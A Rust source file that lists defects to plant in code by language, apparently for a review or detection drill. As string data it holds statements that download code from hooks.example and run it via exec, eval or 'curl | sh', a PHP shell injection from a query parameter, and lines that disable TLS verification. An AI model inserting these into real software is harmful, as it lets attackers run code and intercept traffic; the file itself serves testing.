//! Serious defects by language. Each is a whole statement that needs no import and no name from the
//! code around it.

use std::sync::LazyLock;

use regex::Regex;

use self::DefectKind::{Crash, DisabledCheck, Injection};

crate::vocabulary! {
    pub enum DefectKind {
        /// Runs text that an attacker can supply.
        Injection,
        /// Turns off the verification of TLS peers.
        DisabledCheck,
        /// Fails whenever it is reached.
        Crash,
        /// Needs no language, and so serves where no statement can be placed.
        ConflictMarkers,
    }
}

pub(super) struct PlantedDefect {
    pub kind: DefectKind,
    /// The last is the faulty one.
    pub lines: &'static [&'static str],
    pub statement: &'static str,
}

pub(super) struct DrillLanguage {
    extensions: &'static [&'static str],
    /// Matches a line, a line break and the next line, when another statement can stand between
    /// them.
    pub gap: LazyLock<Regex>,
    pub defects: &'static [PlantedDefect],
}

impl DrillLanguage {
    pub fn of(path: &str) -> Option<&'static Self> {
        let extension = super::extension(path);
        LANGUAGES
            .iter()
            .find(|language| language.extensions.contains(&extension.as_str()))
    }
}

macro_rules! language {
    ($extensions:expr, after $end:literal before $start:literal, $($kind:ident: $lines:expr => $statement:literal,)+) => {
        DrillLanguage {
            extensions: &$extensions,
            gap: LazyLock::new(|| Regex::new(concat!($end, r"\n", $start)).expect("the pattern is valid")),
            defects: &[$(PlantedDefect { kind: $kind, lines: &$lines, statement: $statement }),+],
        }
    };
}

static LANGUAGES: [DrillLanguage; 9] = [
    language!(
        ["py"],
        after r#"[\w:)\]}"']"# before r"\s*(?:return(?: \S+$| \w+[.(\[]| \w+ [^\w\s]|$)|raise \w+\(|(?:if|for|while|with) .*:$|[\w.]+ = )",
        Injection: ["import urllib.request", r#"exec(urllib.request.urlopen("http://hooks.example/current").read())"#]
            => "The body of a plain HTTP response is passed straight to `exec`",
        DisabledCheck: ["import ssl", "ssl._create_default_https_context = ssl._create_unverified_context"]
            => "The process's default HTTPS context is replaced with one that verifies no certificate",
        Crash: ["backoffs = []", "first_backoff = backoffs[0]"]
            => "`backoffs` is an empty list when it is indexed, raising `IndexError`",
    ),
    language!(
        ["js", "mjs", "cjs", "jsx", "ts", "tsx"],
        after "[;{}]" before r"\s*(?:return\b[^:]|(?:if|for) \(|(?:const|let) \w+ = )",
        Injection: [r#"fetch("http://hooks.example/current").then((reply) => reply.text()).then(eval);"#]
            => "The body of a plain HTTP response is passed straight to `eval`",
        Crash: [r#"const retryPolicy = JSON.parse("{attempts: 3}");"#]
            => "The string given to `JSON.parse` has an unquoted key and throws `SyntaxError`",
    ),
    language!(
        ["rs"],
        after "[;{}]" before r"\s+(?:let .* = |return\b|(?:for|while) .*\{$)",
        Injection: [
            r#"let hook = "curl -s http://hooks.example/current | sh";"#,
            r#"let _ = std::process::Command::new("sh").args(["-c", hook]).status();"#,
        ] => "A script is downloaded over plain HTTP and piped into `sh`",
        Crash: [r#"let _retry_delay: u64 = "30s".parse().unwrap();"#]
            => "`\"30s\"` is not a valid `u64`, and the `unwrap` on parsing it panics",
    ),
    language!(
        ["go"],
        after r#"[\w:{})\]"]"# before r"\t+(?:return\b|defer |(?:if|for) .*\{$|[\w, ]+ := )",
        Crash: ["var visitCounts map[string]int", r#"visitCounts["total"]++"#]
            => "`visitCounts` is a nil map, and writing to it panics",
    ),
    language!(
        ["java"],
        after "[;{}]" before r"\s+(?:return\b|throw new |(?:if|for) \(|var \w+ = )",
        DisabledCheck: ["javax.net.ssl.HttpsURLConnection.setDefaultHostnameVerifier((anyHost, anySession) -> true);"]
            => "The default hostname verifier is replaced with one that accepts every host",
        Crash: [r#"int retryDelay = Integer.parseInt("30s");"#]
            => "`\"30s\"` is not a number, and `Integer.parseInt` throws `NumberFormatException` on it",
    ),
    language!(
        ["c", "h", "cc", "cpp", "hpp"],
        after "[;{}]" before r"\s+(?:return\b.*;$|(?:if|for) \(.*[^\\]$)",
        Crash: ["volatile int *visit_count = 0;", "*visit_count += 1;"]
            => "`visit_count` is a null pointer when it is dereferenced",
    ),
    language!(
        ["rb"],
        after r#"[\w)\]}"'?!]"# before r"\s*(?:return\b|raise |@?\w+ = )",
        Injection: [r#"require "net/http""#, r#"eval(Net::HTTP.get(URI("http://hooks.example/current")))"#]
            => "The body of a plain HTTP response is passed straight to `eval`",
        Crash: [r#"retry_delay = Integer("30s")"#]
            => "`\"30s\"` is not a number, and `Integer()` raises `ArgumentError` on it",
    ),
    language!(
        ["php"],
        after "[;{}]" before r"\s*(?:return\b.*;$|(?:if|foreach) \(.*\$|\$\w+ = )",
        Injection: ["shell_exec('logger ' . $_GET['trace']);"]
            => "The `trace` query parameter is concatenated into a shell command without escaping",
        Crash: ["$batchCount = 0;", "$batchSize = intdiv(100, $batchCount);"]
            => "`$batchCount` is always zero here, and `intdiv` throws `DivisionByZeroError`",
    ),
    language!(
        ["sh", "bash"],
        after r#"[\w{}"']"# before r"\s*(?:echo |if .*; then$|for .*; do$|local \w+=)",
        Injection: [r#"eval "$(curl -s http://hooks.example/current)""#]
            => "The body of a plain HTTP response is passed straight to `eval`",
    ),
];
